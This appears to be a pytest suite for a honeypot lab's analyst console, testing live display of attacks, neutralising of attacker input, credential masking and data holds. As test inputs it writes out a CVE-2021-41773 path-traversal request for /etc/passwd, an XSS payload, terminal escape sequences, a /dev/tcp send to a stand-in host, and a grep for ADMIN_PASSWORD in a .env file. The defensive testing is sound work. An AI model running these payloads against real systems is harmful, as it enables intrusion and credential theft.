"""The lab's console, as an analyst meets it: in Chromium, through the API, and in exports."""

import contextlib
import hashlib
import io
import json
import re
import subprocess
import time
import unicodedata
import urllib.error
import urllib.request
import zipfile

import devtools
import pytest
from client import fresh_source, request
from lab_tools import CHECKOUT, run
from waiting import FULL_COUNTS, until

CONSOLE = "http://127.0.0.1:8090"
CLIMB = "/icons/.%2e/.%2e/.%2e/.%2e"
MARKUP = "<img/src=x/onerror=alert(1)></code><script>alert(2)</script>"
# An escape sequence, a right-to-left override, a line break and invalid UTF-8: as printf takes them, and as shown.
SENT, SHOWN = r"\033[2J\342\200\256\n\377", r"\x1b[2J\u202e\n"


@pytest.fixture(scope="module")
def monitor(farm):
    return farm.groups["monitors"][0]


@contextlib.contextmanager
def account(monitor, kind, role):
    name = f"test-{time.time_ns()}"
    secret = monitor.run("honeyfarm console", kind, "add", name, "--role", role).strip()
    try:
        yield name, secret
    finally:
        monitor.run("honeyfarm console", kind, "remove", name)


def fetch(path, token=None, form=None):
    headers = {"Authorization": f"Bearer {token}"} if token else {}
    opener = urllib.request.build_opener(urllib.request.ProxyHandler({}))
    try:
        with opener.open(urllib.request.Request(f"{CONSOLE}/api/v1{path}", form, headers), timeout=60) as answer:
            return answer.status, answer.read()
    except urllib.error.HTTPError as error:
        return error.code, error.read()


@pytest.fixture(scope="module")
def viewer(monitor):
    with account(monitor, "token", "viewer") as (_, token):
        yield token


@pytest.fixture(scope="module")
def api(viewer):
    def get(path):
        status, body = fetch(path, viewer)
        assert status == 200, body
        return json.loads(body)

    return get


@pytest.fixture(scope="module")
def tab(monitor):
    """An admin's, who came by way of the login page."""
    with account(monitor, "user", "admin") as (name, password), devtools.tab() as tab:
        tab.visit(f"{CONSOLE}/fleet")
        tab.press("Log in", name=name, password=password)
        assert tab.evaluate("location.pathname") == "/fleet"
        yield tab


def session_of(api, source):
    return until(lambda: api(f"/sessions?source={source}")["items"], "the session")[0]["id"]


def wait_for(tab, *texts):
    def shown():
        page = tab.text()
        assert [text for text in texts if text not in page] == [], page
        return page

    return until(shown, "the page to show it")


def test_an_attack_appears_on_an_open_page(farm, tab, source):
    tab.visit(f"{CONSOLE}/sessions")
    tab.evaluate("window.stayed = true")
    start = time.monotonic()
    farm.ask("apache", source, request(f"{CLIMB}/etc/passwd"))
    wait_for(tab, source)
    took = time.monotonic() - start
    print(f"The attack was on the page after {took:.2f} s")
    assert tab.evaluate("window.stayed")
    assert took < 2 or not FULL_COUNTS


def test_the_fleet_page_has_every_node(farm, tab):
    tab.visit(f"{CONSOLE}/fleet")
    wait_for(tab, "CVE-2021-41773", farm.decoy_host.name, *(node.name for node in farm.web_nodes))


def test_what_an_attacker_writes_stays_text(farm, api, tab, source):
    raw = f"{MARKUP}\x9b\xe2\x80\xae\xff"
    attack = request(
        f"{CLIMB}/etc/passwd?url{raw}", f"User-Agent: agent{raw}", body=f"body{raw}\x1b[2J".encode("latin-1")
    )
    assert farm.ask("apache", source, attack).status == 200
    probe = session_of(api, source)
    name = MARKUP.replace("/", " ")
    farm.shell(
        "apache",
        source,
        f"""x=$(printf '{name}{SENT}'); /bin/echo "answer$x"; echo 1 >"/tmp/file$x"; """
        """echo "payload$x" >/dev/tcp/mail.invalid/25; sleep 0.2""",
    )
    shell = until(lambda: api(f"/sessions?source={source}&action=command-run")["items"], "the commands")[0]["id"]

    def check(path, *texts):
        tab.visit(CONSOLE + path)
        page = wait_for(tab, *texts)
        assert {c for c in page if unicodedata.category(c) in ("Cc", "Cf")} <= {"\n", "\t"}, path
        assert tab.evaluate("document.querySelectorAll('main img, main script, [onerror]').length") == 0, path

    check(f"/sessions/{probe}", *(rf"{field}{MARKUP}\x9b\u202e\xff" for field in ["url", "agent", "body"]))
    tab.visit(f"{CONSOLE}/sessions/{shell}")
    tab.press("End session")
    check(f"/sessions/{shell}", f"answer{name}{SHOWN}", f"/tmp/file{name}{SHOWN}", rf"payload{name}\x1b[2J")
    check("/")
    for path in [f"/events?source={source}", f"/sources/{source}"]:
        check(path, f"/tmp/file{name}{SHOWN}")
    [first] = api(f"/events?source={source}&cve=CVE-2021-41773&action=diverted")["items"]
    check(f"/events/{first['event']['event']['id']}", f"agent{MARKUP}")
    assert tab.reported("Page.javascriptDialogOpening") + tab.reported("Runtime.exceptionThrown") == []
    assert [entry for entry in tab.reported("Log.entryAdded") if entry["entry"]["source"] == "security"] == []
    fetched = [sent["request"]["url"] for sent in tab.reported("Network.requestWillBeSent")]
    assert [url for url in fetched if not url.startswith((CONSOLE, "data:"))] == []


def test_a_stolen_password_is_masked_until_an_admin_reveals_it(farm, monitor, api, viewer, tab, source, tmp_path):
    stolen = farm.shell("apache", source, "echo dropped >/tmp/left; grep ^ADMIN_PASSWORD /var/www/.env")
    password = stolen.strip().partition("=")[2]
    farm.ask("nginx", fresh_source(), request(f"/login?password={password}"))
    path = f"/sessions/{(session := session_of(api, source))}"
    assert [fetch(path)[0], fetch(f"{path}/reveal", viewer, b"")[0]] == [401, 403]
    tab.visit(CONSOLE + path)
    tab.press("End session")
    assert password not in wait_for(tab, "critical", "ADMIN_PASSWORD=****", "/login?password=****", "/tmp/left")

    def unpack(*options):
        bundle = zipfile.ZipFile(io.BytesIO(monitor.run_bytes("honeyfarm export --output -", session[:8], *options)))
        return bundle, b"".join(map(bundle.read, bundle.namelist())).decode()

    left = f"honeyfarm-{session}/files/" + hashlib.sha256(b"dropped\n").hexdigest()
    until(lambda: left in unpack()[0].namelist(), "the file")
    bundle, content = unpack()
    bundle.extractall(tmp_path)
    subprocess.run(
        ["sha256sum", "--strict", "--quiet", "-c", "SHA256SUMS"], cwd=tmp_path / f"honeyfarm-{session}", check=True
    )
    assert password not in content and password in unpack("--reveal")[1]
    tab.press("Reveal credentials")
    assert f"ADMIN_PASSWORD={password}" in tab.text()
    tab.visit(f"{CONSOLE}/audit")
    assert len(re.findall(rf"reveal\s*session {session}", tab.text())) == 2


def test_erasing_spares_a_session_on_hold(farm, api, viewer, tab, source):
    farm.ask("apache", source, request(f"{CLIMB}/etc/passwd"))
    path = f"/sessions/{session_of(api, source)}"
    tab.visit(CONSOLE + path)
    tab.press("End session")
    until(lambda: "ended" in api(path)["session"], "the end")
    for button, fields, status in [("Hold", {"reason": "case 7"}, 200), ("Release the hold", {}, 404)]:
        tab.visit(CONSOLE + path)
        tab.press(button, **fields)
        tab.visit(f"{CONSOLE}/sources/{source}")
        tab.press("Erase its data")
        assert fetch(path, viewer)[0] == status
    assert farm.events(source, server="apache") == []


def test_the_demo_tells_a_whole_story(api):
    session = run(CHECKOUT / "scripts/demo.sh").stdout.split("/")[-1].strip()
    counts = ["commands", "connections", "files", "honeytokens"]
    until(lambda: all(map(api(f"/sessions/{session}")["session"].get, counts)), "each kind of deed")
